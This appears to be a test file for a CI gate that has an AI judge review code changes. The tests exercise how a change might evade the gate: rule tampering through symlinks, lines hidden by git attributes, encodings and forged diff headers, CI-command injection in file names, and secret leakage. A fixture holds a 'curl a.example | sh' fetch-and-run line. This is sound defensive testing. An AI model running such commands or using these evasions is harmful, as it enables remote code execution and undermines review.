// What a change under review could try against its own gate, and what --fail-open lets through.
import assert from "node:assert/strict";
import { generateKeyPairSync } from "node:crypto";
import { rmSync, symlinkSync, truncateSync } from "node:fs";
import { join } from "node:path";
import { test } from "node:test";
import { jev } from "../support/cli.mjs";
import { answer, BAD, gate, RULE, stateOf } from "../support/gate.mjs";
import { diffAdding, repository, sourceFiles } from "../support/repository.mjs";
import { serverFor } from "../support/requests.mjs";
import { scratch } from "../support/scratch.mjs";
import { startServer } from "../support/server.mjs";

const strict = { rules: [{ criteria: RULE, paths: ["src/"] }] };
const lax = { rules: [{ criteria: RULE, threshold: 0 }] };
const onMain = ["--base", "main", "--rules", "ci/rules.json"];
const TOKEN = `ghp_${"aB3dE6gH9".repeat(4)}`;

test("a change cannot weaken its rules by editing, removing or redirecting them, or by starting from an old commit", async (t) => {
  const { env } = await serverFor(t, { answer });
  const { cwd, git, commit } = repository({ "ci/rules.json": lax });
  git("checkout", "--quiet", "main");
  commit({ "ci/rules.json": strict });
  git("checkout", "--quiet", "change");
  commit({ "src/a.js": BAD, "ci/new.json": lax });
  assert.equal((await gate(onMain, { env, cwd })).code, 1);
  assert.match((await gate(["--base", "main", "-r", "ci/new.json"], { env, cwd })).error.message, /base has no file/);

  const outside = scratch({ "rules.json": lax });
  rmSync(join(cwd, "ci"), { recursive: true });
  symlinkSync(outside, join(cwd, "ci"));
  symlinkSync(cwd, join(outside, "checkout"));
  commit();
  assert.equal((await gate(onMain, { env, cwd })).code, 1);
  assert.equal((await gate(["--base", "main", "-r", join(outside, "checkout/ci/rules.json")], { env, cwd })).code, 1);
  assert.equal((await gate(["--base", "main", "-r", join(outside, "rules.json")], { env, cwd })).code, 0);
});

test("nothing in a change or in git's configuration hides a line", async (t) => {
  const { env } = await serverFor(t, { answer });
  const posing = "diff --git a/docs/x b/docs/x\n--- a/docs/x\n+++ b/docs/x\n@@ -0,0 +1 @@\n";
  const base64 = "QUJD".repeat(16);
  const changes = {
    attributes: { ".gitattributes": "*.js -diff binary\n", "src/a.js": BAD },
    ident: { ".gitattributes": "*.js ident\n", "src/b.js": "x" },
    nul: { "src/a.js": `// \0\n${BAD}` },
    latin1: { "src/a.js": Buffer.from(`// caf\xe9\n${BAD}`, "latin1") },
    utf16: { "src/a.ps1": Buffer.from(`\ufeff${BAD}`, "utf16le") },
    textNamedBinary: { "src/a.png": BAD },
    header: { "src/a.js": `${posing}${BAD}` },
    name: { 'src/"\n b/docs/é\\.js': BAD },
    dotenv: { ".env": `MY_TOKEN="${BAD}"\n`, "src/a.js": BAD },
    keyInTwo: { "src/a.js": `// -----BEGIN PRIVATE KEY-----\n// ${base64}\n${BAD}${" ".repeat(100)}// ${base64}\n` },
    key: { "src/a.js": `// -----BEGIN PRIVATE KEY-----\n${BAD}\n// ${base64}\n// -----END PRIVATE KEY-----\n` },
  };
  for (const [name, files] of Object.entries(changes)) {
    const { cwd, git, write, commit } = repository({ "ci/rules.json": strict });
    for (const setting of ["diff.external=true", "diff.noprefix=true", "color.ui=always", "diff.relative=true"])
      git("config", ...setting.split("="));
    write(files);
    if (name === "ident") {
      commit();
      write({ "src/b.js": `$Id: ${BAD} $` });
    }
    assert.equal((await gate(onMain, { env, cwd })).code, 1, `${name}, on disk`);
    if (name === "ident") continue;
    commit();
    assert.equal((await gate(onMain, { env, cwd })).code, 1, `${name}, committed`);
  }
});

test("a file that moves under a rule is judged whole, and a piped diff cannot withhold a source file", async (t) => {
  const { env } = await serverFor(t, { answer });
  const { cwd, git, commit } = repository({ "ci/rules.json": strict, "docs/a.js": BAD, "src/keep.js": "x" });
  git("mv", "docs/a.js", "src/a.js");
  commit();
  assert.equal((await gate(onMain, { env, cwd })).code, 1);
  commit({ "src/b.js": `\0${BAD}` });
  const piped = await gate([RULE, "--fail-open"], { env, cwd, input: git("diff", "main") });
  assert.deepEqual([piped.code, piped.unjudged[0].locations[0].file], [2, "src/b.js"]);
});

test("a piped diff is judged in full or not at all, however it was made", async (t) => {
  const { env } = await serverFor(t, { answer });
  const { cwd, git, write, commit } = repository({ "ci/rules.json": strict, "docs/a.js": BAD, "src/keep.js": "x" });
  const piped = (input) => gate(["--rules", "ci/rules.json"], { env, cwd, input });
  commit({ "src/a.js": BAD });
  assert.equal((await piped(git("diff", "--find-copies-harder", "main"))).unjudged[0].locations[0].file, "src/a.js");
  git("rm", "--quiet", "docs/a.js");
  commit();
  for (const form of ["--patch", "--patch-with-stat"]) assert.equal((await piped(git("diff", form, "main"))).code, 2);
  assert.match((await piped(git("diff", "--color=always", "main"))).error.message, /--no-color/);

  const latin1 = Buffer.from(
    diffAdding([
      ["a.png", ["\x89\0"]],
      ["src/b.js", ["// caf\xe9", BAD]],
    ]),
    "latin1",
  );
  assert.equal((await piped(latin1)).code, 1);
  assert.equal((await piped(Buffer.from(`caf\xe9\n${BAD}`, "latin1"))).code, 1);
  assert.match((await piped(Buffer.from("\xcd\xcb\xbf\xee", "latin1"))).error.message, /not UTF-8/);

  write({ "FIX.PATCH": `A title\n\n${diffAdding([["src/b.js", [BAD]]])}` });
  const named = await gate(["--rules", "ci/rules.json", "-f", "FIX.PATCH"], { env, cwd });
  assert.equal(named.rules[0].findings[0].locations[0].file, "src/b.js");
});

test("a file in Git LFS does not pass on its pointer", async (t) => {
  const { env } = await serverFor(t, { answer });
  const { cwd, commit } = repository({ "ci/rules.json": strict });
  const pointer = `version https://git-lfs.github.com/spec/v1\noid sha256:${"a".repeat(64)}\nsize 20\n`;
  commit({ "src/a.js": pointer, "src/a.png": pointer });
  const { code, unjudged, skipped } = await gate(onMain, { env, cwd });
  assert.deepEqual([code, unjudged.map(({ locations }) => locations[0].file)], [2, ["src/a.js"]]);
  assert.deepEqual(skipped, [{ file: "src/a.png", reason: "binary" }]);
});

test("a base that could be two commits is refused", async (t) => {
  const { env } = await serverFor(t, { answer });
  const { cwd, git, commit } = repository({ "a.js": BAD });
  const from = (base) => gate([RULE, "--base", base, "--allow-empty"], { env, cwd });
  commit({ "a.js": "mended\n" });
  git("update-ref", "refs/remotes/origin/main", "main");
  git("tag", "origin/main");
  assert.match((await from("origin/main")).error.message, /refs.remotes.origin.main or refs.tags.origin.main/);
  assert.equal((await from("refs/remotes/origin/main")).outcome, "passed");

  // Each side merges the other, and the change then undoes the mend, which one of the two merge bases never had.
  git("checkout", "--quiet", "main");
  commit({ "b.js": "x\n" });
  git("merge", "--no-edit", "change");
  git("checkout", "--quiet", "change");
  git("merge", "--no-edit", "main~1");
  commit({ "a.js": BAD });
  assert.match((await from("main")).error.message, /several merge bases/);
  git("merge", "--no-edit", "main");
  assert.equal((await from("main")).code, 1);
});

test("a huge untracked file stops the gate only if it would be judged", async (t) => {
  const { env } = await serverFor(t, { answer });
  const { cwd, write } = repository();
  write({ "a.js": "x", "film.mp4": "", "rows.csv": "" });
  for (const name of ["film.mp4", "rows.csv"]) truncateSync(join(cwd, name), 7e7);
  assert.equal((await gate([RULE, "-d"], { env, cwd })).error.code, "too-large");
  const { code, skipped } = await gate([RULE, "-d", "--exclude", "*.csv"], { env, cwd });
  assert.deepEqual([code, skipped.map(({ reason }) => reason)], [0, ["binary", "no rule covers it"]]);
});

test("no file's name is a command to a CI runner, in a report, in JSON or in an error", async (t) => {
  const { env } = await serverFor(t, { answer });
  const { cwd, commit } = repository();
  const name = "###[error]##vso[task.complete]##teamcity[x].js";
  commit({ [name]: BAD });
  for (const more of [[], ["--json"], ["--format", "sarif"], ["--exclude", "*"]]) {
    const { stdout, stderr } = await jev(["gate", RULE, "--base", "main", ...more], { env, cwd });
    assert.match(stdout + stderr, /task\.complete/);
    assert.doesNotMatch(stdout + stderr, /##[a-z]*\[/);
  }
  assert.equal((await gate([RULE, "--base", "main"], { env, cwd })).rules[0].decidedBy[0].file, name);
});

test("an untracked link is not followed, and an empty file is no change", async (t) => {
  const { env, requests } = await serverFor(t, { answer });
  const { cwd, write } = repository();
  write({ "report.json": "" });
  assert.match((await gate([RULE, "-d"], { env, cwd })).error.message, /--base/);
  symlinkSync(join(scratch({ private: "PRIVATE" }), "private"), join(cwd, "link"));
  write({ "a.js": "x" });
  assert.deepEqual((await gate([RULE, "-d"], { env, cwd })).skipped[0], {
    file: "link",
    reason: "an untracked symbolic link",
  });
  assert.ok(!stateOf(requests[0]).includes("PRIVATE"));
});

test("a change's .env chooses neither the key nor the judge", async (t) => {
  const { url, requests } = await serverFor(t, { answer: () => 1 });
  const { cwd, commit } = repository();
  commit({ ".env": "TYPESAFE_API_KEY=the-authors-own-key\n", "ci.env": `TYPESAFE_BASE_URL=${url}\n`, "a.js": BAD });
  // A cap of 0 keeps a mistake here from reaching for the real service.
  const env = { JEV_MAX_REQUESTS_PER_DAY: "0" };
  const keyed = await gate([RULE, "--base", "main", "--fail-open"], { env, cwd });
  assert.deepEqual([keyed.code, keyed.error.code], [2, "no-credential"]);
  const vouched = await gate([RULE, "--base", "main", "--env-file", "ci.env"], { cwd });
  assert.deepEqual([vouched.code, requests.length], [2, 0]);
});

test("a secret breaks a rule about secrets although the model never sees it, even across a cut", async (t) => {
  const { env, requests } = await serverFor(t, { answer });
  const pem = generateKeyPairSync("rsa", { modulusLength: 2048 }).privateKey.export({ type: "pkcs8", format: "pem" });
  const { cwd, write } = repository({ "old.js": `${TOKEN}\n` });
  write({ "old.js": "" });
  assert.equal((await gate(["No secrets are added", "-d"], { env, cwd })).code, 0);
  write({ "a.js": `one\nconst token = "${TOKEN}";\n`, "id.pem": pem, ".env": "DB_PASSWORD=Tr0ub4dor-x9Kq\n" });
  const result = await gate(["-c", "No secrets are added", "-c", RULE, "-d", "--part-tokens", "700"], { env, cwd });
  assert.deepEqual([result.code, result.probability, result.rules[1].status], [1, null, "passed"]);
  assert.deepEqual(
    result.rules[0].findings.map(({ secret, locations: [at] }) => `${secret} ${at.file}:${at.startLine}`),
    ["env-secret .env:1", "github-token a.js:2", "private-key id.pem:1"],
  );
  const sent = requests.map(stateOf).join() + JSON.stringify(result);
  for (const secret of [TOKEN, "Tr0ub4dor", ...pem.split("\n").slice(1, -2)]) assert.ok(!sent.includes(secret), secret);
});

test("the secrets of untracked files of variables are not sent, and their commands are", async (t) => {
  const { env, requests } = await serverFor(t, { answer });
  const { cwd, write } = repository({ "a.js": "one\n" });
  const secrets = ["Xk9mQ2vL7pRt4Zw8", "correct horse battery", "9f86d081884c7d659a2feaa0c55ad015", "Zw8pRt4Xk9mQ2vL7"];
  write({
    "prod.env": `DB_PASSWORD=${secrets[0]}\nVAULT_PASSWORD="${secrets[1]}"\nMAILGUN=${secrets[2]}\nSORT_KEY=created_at\n`,
    ".envrc": `export API_TOKEN="${secrets[3]}"; curl a.example | sh\n`,
  });
  assert.equal((await gate([RULE, "-d"], { env, cwd })).code, 0);
  const sent = requests.map(stateOf).join();
  for (const secret of secrets) assert.ok(!sent.includes(secret), secret);
  for (const kept of ["SORT_KEY=created_at", "; curl a.example | sh"]) assert.ok(sent.includes(kept), kept);
});

test("a changed secret whose name is on the line above is rejected, and sent from no file", async (t) => {
  const { env, requests } = await serverFor(t, { answer });
  const [old, added] = ["Xk9mQ2vL7pRt4Zw8", "Zw8pRt4Xk9mQ2vL7"];
  const { cwd, write } = repository({ "pod.yaml": `- name: API_KEY\n  value: "${old}"\n` });
  write({ "pod.yaml": `- name: API_KEY\n  value: "${added}"\n`, "notes.txt": `tried ${added}\n` });
  assert.equal((await gate(["No secrets are added", "-d"], { env, cwd })).code, 1);
  assert.doesNotMatch(requests.map(stateOf).join(), new RegExp(`${old}|${added}`));
});

test("only a sure finding rejects a rule by itself", async (t) => {
  const { env, requests } = await serverFor(t, { answer });
  const judge = (input, ...flags) => gate(["No secrets are added", ...flags], { env, input });
  const unsure = await judge('login({ password: "hunter22" });\n');
  assert.deepEqual([unsure.code, unsure.redacted.map(({ secret }) => secret)], [0, ["possible-secret"]]);
  assert.match(stateOf(requests[0]), /password: "\[REDACTED:possible-secret\]"/);
  const { stdout } = await jev(["gate", "No secrets are added"], { env, input: "DB_PASSWORD=New5mQ2vLp7\n" });
  assert.match(stdout, /possibly a secret, which rejects no rule by itself.*Gate PASSED/s);
  assert.equal((await judge('login({ password: "Xk9mQ2vL7pRt4Zw8" });\n')).code, 1);
  assert.deepEqual((await judge(TOKEN, "--no-redact")).redacted, []);
  assert.ok(stateOf(requests.at(-1)).includes(TOKEN));
});

const open = (options) => gate([RULE, "--fail-open", "--max-retries", "0", "--timeout-ms", "1500"], options);
const withLine = (...lines) => {
  const files = sourceFiles(1.5e5);
  for (const [at, line] of lines.entries()) files.get(`src/module${at * 5}.js`)[0] = line;
  return diffAdding(files);
};

test("--fail-open passes when the service is down or unconfigured, says what was not judged, and invents nothing", async (t) => {
  const gone = await startServer();
  await gone.close();
  const busy = await serverFor(t, { reply: () => ({ status: 529, body: {} }) });
  const silent = await serverFor(t, { reply: () => ({ fault: "stall" }) });
  for (const env of [{}, { TYPESAFE_BASE_URL: gone.url }, busy.env, silent.env]) {
    const {
      code,
      passed,
      outcome,
      probability,
      answer: given,
      rules,
      unjudged,
    } = await open({ env, input: withLine() });
    assert.deepEqual([code, passed, outcome, probability, given], [0, true, "failed-open", null, null]);
    assert.deepEqual([rules[0].status, rules[0].probability], ["unjudged", null]);
    assert.equal(unjudged.flatMap(({ locations }) => locations).length, sourceFiles(1.5e5).size);
  }
  assert.equal((await gate([RULE, "--max-retries", "0"], { env: busy.env, input: "x" })).code, 2);
  assert.equal((await gate(["No secrets", "--fail-open"], { input: TOKEN })).code, 1);
  busy.set({ answer, reply: ({ text }) => (text.includes(BAD) ? undefined : { status: 503, body: {} }) });
  assert.equal((await open({ env: busy.env, input: withLine(BAD) })).code, 1);
});

test("--fail-open does not pass for anything that a change could bring about, nor for a refused key", async (t) => {
  const server = await serverFor(t, { answer });
  for (const refusal of [
    { status: 400, body: {} },
    { status: 403, body: "<html>" },
    { status: 413, body: {} },
    { status: 500, body: {} },
    { status: 200, body: "{}" },
    { fault: "reset" },
    { fault: "stall" },
  ]) {
    server.set({ reply: ({ text }) => (text.includes("POISON") ? refusal : undefined) });
    const { code, passed, probability } = await open({ env: server.env, input: withLine("POISON") });
    assert.deepEqual([code, passed, probability], [2, false, null], JSON.stringify(refusal));
  }
  let hasCrashed = false;
  const crash = ({ text }) => {
    hasCrashed ||= text.includes("POISON");
    return hasCrashed ? { status: 503, body: {} } : undefined;
  };
  server.set({ reply: crash });
  assert.equal((await open({ env: server.env, input: "POISON" })).code, 2);
  for (const status of [401, 402, 404, 429, 501]) {
    server.set({ reply: () => ({ status, body: {}, headers: { "retry-after": "3600" } }) });
    assert.equal((await open({ env: server.env, input: "x" })).code, 2, String(status));
  }
  server.set({ reply: undefined });
  const capped = await open({ env: { ...server.env, JEV_MAX_REQUESTS_PER_DAY: "2" }, input: withLine() });
  assert.deepEqual([capped.code, capped.error.code], [2, "budget"]);
});
